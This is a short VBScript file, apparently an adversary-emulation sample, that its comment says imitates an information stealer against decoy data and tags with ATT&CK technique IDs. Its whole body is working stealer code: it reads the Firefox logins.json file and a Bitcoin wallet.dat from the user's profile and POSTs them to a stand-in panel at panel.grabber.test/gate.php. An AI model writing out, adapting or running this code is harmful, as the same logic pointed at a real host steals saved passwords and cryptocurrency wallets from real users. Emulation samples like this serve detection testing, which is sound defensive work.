' Imitates a stealer: reads the decoy browser logins and wallet, and posts them.
' T1059.005 T1555.003 T1005 T1041
Set files = CreateObject("Scripting.FileSystemObject")
home = CreateObject("WScript.Shell").ExpandEnvironmentStrings("%USERPROFILE%")
If Not files.FolderExists(home & "\AppData\Roaming\Mozilla\Firefox\Profiles\k3v8q1zt.default-esr") Then WScript.Quit
base = home & "\AppData\Roaming\"
data = files.OpenTextFile(base & "Mozilla\Firefox\Profiles\k3v8q1zt.default-esr\logins.json").ReadAll
data = data & files.OpenTextFile(base & "Bitcoin\wallet.dat").ReadAll
Set web = CreateObject("WinHttp.WinHttpRequest.5.1")
web.Open "POST", "http://panel.grabber.test/gate.php", False
web.Send data
